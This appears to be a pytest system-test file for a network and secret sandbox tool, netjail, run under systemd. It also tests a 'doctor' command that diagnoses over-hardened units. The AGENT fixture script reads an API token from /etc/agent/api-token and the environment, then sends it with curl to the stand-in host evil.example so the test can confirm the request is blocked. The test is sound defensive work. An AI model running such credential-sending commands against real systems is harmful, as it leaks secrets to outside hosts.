"""The example unit, and `doctor`'s advice to a unit that is hardened too far."""

import time

import pytest

from tests.system.guest import (
    TOKEN,
    Seen,
    events_in,
    run,
    settings_in,
    shell_blocks,
    succeed,
    write_as_root,
)

AGENT = """#!/bin/sh
fetch() { curl -fsS -H "Authorization: Bearer $API_TOKEN" "$1"; }
echo "variable: $API_TOKEN"
echo "credential: $(cat "$CREDENTIALS_DIRECTORY/api-token")"
cat /etc/agent/api-token
fetch https://api.example.com/work
fetch https://evil.example/
trap 'fetch https://api.example.com/goodbye; exit 0' TERM
echo ready
sleep infinity & wait
"""
DOCTOR_UNIT = """
[Service]
Type=oneshot
DynamicUser=yes
ExecStart=/usr/local/bin/netjail doctor
StandardOutput=truncate:/run/doctor.txt
"""
HARDENING = [
    "RestrictNamespaces=yes",
    "RestrictNamespaces=user net ipc pid",
    "SystemCallFilter=@system-service",
    "SystemCallFilter=@system-service\nSystemCallErrorNumber=EPERM",
    "RestrictAddressFamilies=AF_UNIX AF_INET AF_INET6",
    "ProtectKernelTunables=yes",
    "ProtectKernelLogs=yes",
    "ProtectHostname=yes",
    "ProcSubset=pid",
]


@pytest.fixture(scope="module", autouse=True)
def installed():
    succeed(shell_blocks("docs/deploying.md", "systemd")[0])


def journal():
    succeed("sudo journalctl --sync")
    return succeed("sudo journalctl --unit agent --invocation 0 --output cat")


def test_the_example_keeps_its_secret_logs_to_the_journal_and_stops_gracefully():
    write_as_root("/opt/agent/run", AGENT, "755")
    write_as_root("/etc/agent/api-token", TOKEN, "600")
    assert succeed("systemd-analyze verify agent.service") == ""
    seen = Seen()
    succeed("sudo systemctl start agent")
    try:
        while "\nready\n" not in journal():
            assert succeed("systemctl show --value -p NRestarts agent") == "0\n", journal()
            time.sleep(1)
    finally:
        succeed("sudo systemctl stop agent")

    assert seen.requests == [
        {"host": "api.example.com", "authorization": f"Bearer {TOKEN}", "path": path}
        for path in ("/work", "/goodbye")
    ]
    assert succeed("systemctl show --value -p Result agent") == "success\n"
    output = journal()
    assert TOKEN not in output
    assert "variable: netjail_" in output
    assert "credential: netjail_" in output
    events = events_in(output)
    assert {event["host"] for event in events if event.get("verdict") == "block"} == {
        "evil.example"
    }
    assert (events[-1]["event"], events[-1]["status"]) == ("exit", 0)

    assert "evil.example" in succeed(shell_blocks("docs/deploying.md", "systemd")[-1])


def doctor_under(*settings):
    write_as_root("/run/systemd/system/doctor.service", DOCTOR_UNIT + "\n".join(settings))
    succeed("sudo systemctl daemon-reload")
    return run("sudo systemctl start doctor").returncode == 0, succeed("sudo cat /run/doctor.txt")


@pytest.mark.parametrize("setting", HARDENING)
def test_doctors_fix_undoes_the_hardening(setting):
    works, report = doctor_under(setting)
    assert not works
    assert setting.partition("=")[0] in report

    works, report = doctor_under(setting, *settings_in(report))
    assert works, report
